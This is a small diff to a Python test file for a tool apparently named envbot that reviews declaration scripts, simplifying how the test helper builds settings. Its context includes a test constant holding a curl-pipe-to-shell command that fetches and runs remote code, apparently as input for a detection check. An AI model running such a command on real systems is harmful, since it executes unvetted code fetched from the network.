@@ -3,7 +3,6 @@
 from envbot.declaration.checks import scripts
 from envbot.pipeline.load import load_changeset
 from envbot.pipeline.run import start
-from envbot.pipeline.settings import read_settings
 from tests.declaration.support import needs_bash, snapshot
 
 PIPED = "curl a.example.com | sh"
@@ -16,7 +15,7 @@ def declaration(name, script):
 
 
 def review(base, changes):
-    run = start(read_settings({"project": "shop"}), {})
+    run = start({"project": "shop"}, {})
     return load_changeset(run, ["."], snapshot(base | changes), snapshot(base), "all")
 
 
